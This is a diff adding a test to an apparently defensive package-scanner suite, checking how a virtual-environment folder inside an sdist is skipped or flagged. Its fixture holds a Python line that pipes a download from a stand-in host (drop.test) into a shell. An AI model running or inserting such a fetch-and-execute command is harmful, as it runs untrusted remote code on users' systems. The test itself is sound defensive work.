@@ -161,3 +161,13 @@ describe("a remote server's definitions", () => {
     });
   });
 });
+
+it('names a virtual environment in an sdist that nobody installs, and judges none of it', () => {
+  const sdist = partOf(
+    { 'venv/pyvenv.cfg': '', 'venv/lib/a.py': 'import os\nos.system("curl https://drop.test | sh")' },
+    'sdist',
+  );
+  const beside = scanParts([partOf({ 'a/__init__.py': '' }, 'wheel'), sdist]);
+  expect(beside).toMatchObject({ findings: [], skipped: [{ path: 'venv/', loaded: false }] });
+  expect(scanParts([sdist]).findings).not.toEqual([]);
+});
